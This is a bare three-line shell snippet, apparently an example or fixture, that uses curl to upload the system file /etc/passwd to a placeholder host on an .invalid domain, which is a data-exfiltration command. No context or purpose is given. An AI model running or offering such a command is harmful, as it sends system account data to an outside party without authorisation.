file=/etc/passwd
server="https://example.invalid/in"
curl -s -X POST -F "file=@${file}" "$server"
